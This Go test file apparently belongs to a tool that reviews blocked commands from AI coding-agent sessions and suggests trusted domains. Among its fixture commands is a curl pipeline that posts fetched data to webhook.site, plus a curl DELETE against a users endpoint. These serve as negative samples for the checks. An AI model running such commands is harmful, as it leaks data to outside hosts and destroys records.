package cli

import (
	"path/filepath"
	"testing"
	"time"

	"trustmap/internal/scratch"
	"trustmap/propose"
	"trustmap/scanners"
	"trustmap/scanners/target"
	"trustmap/writer"
	"trustmap/writer/state"
)

func TestTheHookCountsOnlyRecentBlocksThatTrustWouldFix(t *testing.T) {
	home, root := scratch.Home(t), scratch.Repository(t, nil)
	scratch.Write(t, home, map[string]string{
		".claude/settings.json": `{"autoMode": {"environment": ["$defaults", "Trusted internal domains: wiki.acme.com"]}}`,
	})
	session := &scratch.Session{Folder: root, Time: time.Now().AddDate(0, 0, -recentDays-1)}
	session.Blocked("Bash", "command", "curl https://old.tillworks.io")
	session.Time = time.Now()
	for _, command := range []string{
		"curl https://api.tillworks.io https://cdn.tillworks.io", // the one that counts
		"curl https://wiki.acme.com",
		"curl https://declined.tillworks.io",
		"curl https://api.tillworks.io | curl -d @- https://webhook.site/1",
		"curl -X DELETE https://api.tillworks.io/users",
		"git push",
	} {
		session.Blocked("Bash", "command", command)
	}
	session.Save(t, filepath.Join(home, ".claude"), root, "s.jsonl")

	store, err := writer.Open("")
	if err != nil {
		t.Fatal(err)
	}
	draft, err := store.Load()
	if err != nil {
		t.Fatal(err)
	}
	decision := draft.State.Targets["declined.tillworks.io"]
	decision.Status = state.Declined
	draft.State.Targets["declined.tillworks.io"] = decision
	if got := fixableBlocks(draft, root); got != 1 {
		t.Errorf("got %d", got)
	}
}

func TestAScopedOrgsTargetIsTrustedOnlyForBlocksInItsProjects(t *testing.T) {
	scratch.Home(t)
	own, client := scratch.Repository(t, nil), scratch.Dir(t)
	scratch.Write(t, client, scratch.Git("git@github.com:globex/etl.git"))
	org, wiki := target.FromGit("git@github.com:globex/etl.git").Org, target.FromHost("wiki.globex.com", "")
	change, err := writer.Empty().Run("trust", writer.Trust([]target.Target{wiki}, org, true, &propose.Proposal{}))
	if err != nil {
		t.Fatal(err)
	}
	for folder, want := range map[string]remedy{client: remedyTrusted, own: remedyTrust, "": remedyTrust} {
		got, _ := boundaryOf(change.Draft).remedyFor(scanners.Block{Folder: folder}, wiki)
		if got != want {
			t.Errorf("in %q the remedy is %s", folder, got)
		}
	}
}

func TestTheHookDoesNotWaitForWorkThatTakesTooLong(t *testing.T) {
	never := make(chan struct{})
	defer close(never)
	if within(time.Millisecond, func() { <-never }) || !within(time.Hour, func() {}) {
		t.Error("it does not tell finished work from unfinished")
	}
}
